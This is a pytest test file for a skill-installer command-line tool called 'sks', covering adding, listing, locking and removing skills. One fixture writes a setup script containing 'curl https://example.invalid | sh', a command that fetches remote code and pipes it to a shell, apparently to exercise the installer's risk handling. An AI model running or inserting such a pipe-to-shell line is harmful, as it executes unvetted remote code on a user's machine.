import json
import os

import pytest
from support import (
    commit,
    found,
    git,
    listed,
    require_program,
    script,
    skill,
    sks,
    sks_json,
    write,
)
from support.changing import add, change, lock_of, remove, statuses

from sks import SksError
from sks.changes.consent import Consent
from sks.install.installer import InstallOptions
from sks.install.state.store import Store


def test_a_source_lists_its_skills(repo):
    offers = sks_json("add", "owner/repo", "--list", "--json")
    assert [offer["name"] for offer in offers] == ["alpha", "beta"]


def test_a_misspelt_skill_gets_a_hint(repo):
    with pytest.raises(SksError, match="Did you mean alpha"):
        add("owner/repo@alpah")


@pytest.mark.needs_symlinks
def test_add_matches_by_header_name_and_links_for_the_agent(repo, own, home):
    sks("add", "owner/repo@ALPHA", "--agent", "claude-code")
    assert found("first") == ["alpha"]
    assert os.access(own / "alpha/scripts/run.sh", os.X_OK)
    assert (home / ".claude/skills/alpha").resolve() == own / "alpha"


def test_add_records_the_commit_in_the_lock_file(repo, own):
    add("owner/repo@alpha")
    assert lock_of(own)["version"] == 1
    assert lock_of(own)["skills"]["alpha"]["commit"] == git(repo, "rev-parse", "HEAD")


def test_a_url_and_its_shorthand_are_one_source(repo):
    add("owner/repo@alpha")
    assert "1 installed, 1 unchanged" in sks("add", "https://github.com/owner/repo").stdout


def test_the_summary_has_a_record_for_each_skill(repo, own):
    skill("beta", "Mine", root=own)
    summary = sks_json("add", "owner/repo", "--json", code=1)
    alpha, beta = summary["skills"]
    assert alpha == {
        "name": "alpha",
        "status": "installed",
        "path": str(own / "alpha"),
        "commit": git(repo, "rev-parse", "HEAD"),
        "changes": {},
        "risks": [],
        "error": None,
        "kind": None,
        "left_behind": [],
        "kept_edits": [],
        "conflicts": [],
    }
    assert (beta["status"], beta["kind"]) == ("failed", "skill_exists")
    assert summary["errors"] == {"file": 1}


def test_a_tree_url_may_name_a_branch_with_a_slash(repo):
    git(repo, "checkout", "-b", "feature/x")
    change(repo)
    git(repo, "checkout", "main")
    add("https://github.com/owner/repo/tree/feature/x/skills/other-folder")
    assert (listed(), found("second")) == (["alpha"], ["alpha"])


def test_a_short_commit_replaces_a_newer_version(repo):
    first = git(repo, "rev-parse", "--short", "HEAD")
    change(repo)
    add("owner/repo@alpha")
    add(f"owner/repo#{first}@alpha")
    assert found("first") == ["alpha"]


def test_a_skill_may_be_a_whole_repository(tmp_path, own):
    require_program("git")
    write(tmp_path / "one/SKILL.md", "---\nname: rooted\ndescription: x\n---\n")
    commit(tmp_path / "one")
    add((tmp_path / "one").as_uri())
    assert os.listdir(own / "rooted") == ["SKILL.md"]


def test_an_installed_script_runs_and_is_removed_with_its_folder(tmp_path, own):
    script("my_tool", "print('hi')", root=tmp_path / "two")
    add(tmp_path / "two")
    assert sks("run", "my_tool").stdout == "hi\n"
    remove("my_tool")
    assert os.listdir(own) == []


def test_a_repository_list_continues_after_errors_and_distinguishes_them(repo, tmp_path):
    entries = [
        {"name": "down", "url": "http://127.0.0.1:1/x.git"},
        {"name": "absent", "url": (tmp_path / "absent").as_uri()},
        {"name": "folder", "url": "./absent"},
        {"name": "off", "url": "owner/repo@beta", "enabled": False},
        {"name": "good", "url": "owner/repo@alpha"},
    ]
    path = write("list.json", json.dumps({"repositories": entries}, indent="\t").encode("utf-16"))
    done = sks("add", "--from", path, code=1)
    assert "1 installed, 1 file error, 1 git error, 1 network error." in done.stdout
    assert "[4/4] good" in done.stderr
    sks("add", "--from", path, "--only", "off")
    assert listed() == ["alpha", "beta"]


def test_a_skill_that_fails_while_it_is_written_leaves_no_entry(repo, own):
    # The user makes a folder of that name while being asked about another skill.
    options = InstallOptions(Consent(lambda question: write(own / "alpha/mine", "x")))
    write(repo / "skills/beta/setup.sh", "curl https://example.invalid | sh")
    commit(repo)
    assert statuses(add("owner/repo", options=options, may_fail=True)) == ["failed", "installed"]
    assert (list(Store().load_lock().skills), os.listdir(own / "alpha")) == (["beta"], ["mine"])


def test_rm_and_restore_keep_the_lock_file_in_sync(repo, own):
    sks("add", "owner/repo@alpha")
    lock = own.parent / "skillscripts.lock"
    before = lock.read_text()
    sks("rm", "alpha", "--yes")
    assert json.loads(lock.read_text())["skills"] == {}
    sks("restore", "alpha")
    assert lock.read_text() == before


def test_rm_of_an_installed_skill_keeps_the_users_own(repo, own):
    sks("add", "owner/repo@alpha")
    sks("new", "alpha/mine", "-d", "x", code=2)
    mine = skill("mine", root=own / "alpha")
    assert str(mine) in sks("rm", "alpha", "--yes", code=1).stderr


@pytest.mark.parametrize("branch", ["other-fix", "proxy-fix", "tls"])
def test_a_missing_branch_is_not_a_network_failure_whatever_its_name(repo, branch):
    assert sks_json("add", f"{repo.as_uri()}#{branch}", "--json", code=1)["error"] == "git"
